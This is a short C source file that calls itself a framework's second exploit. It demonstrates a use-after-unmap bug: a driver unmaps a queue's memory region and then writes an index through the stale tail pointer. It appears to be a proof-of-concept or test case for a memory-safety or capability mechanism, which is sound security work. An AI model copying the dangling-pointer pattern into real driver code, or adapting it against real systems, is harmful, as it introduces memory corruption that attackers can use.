// SPDX-License-Identifier: BSD-2-Clause
/* CE-IO's second exploit: a driver uses its queue after it has closed it. */
#include "target.h"

struct queue {
	struct capio *device;
	const char *region;
	volatile uint32_t *tail;
};

static void close_queue(struct queue *queue)
{
	/* The bug: the pointer into the region stays. */
	if (capio_unmap(queue->device, queue->region))
		errx(EXIT_FAILURE, "%s", capio_error());
}

static void submit(struct queue *queue, uint32_t index)
{
	*queue->tail = index;
}

int main(int argc, char **argv)
{
	struct target target = open_target(argc, argv);
	struct queue queue = {
		.device = target.device,
		.region = target.slice->region->info.name,
		.tail = target.pointer + target.offset,
	};

	capio_ready();
	close_queue(&queue);
	submit(&queue, target.value);
	return 0;
}
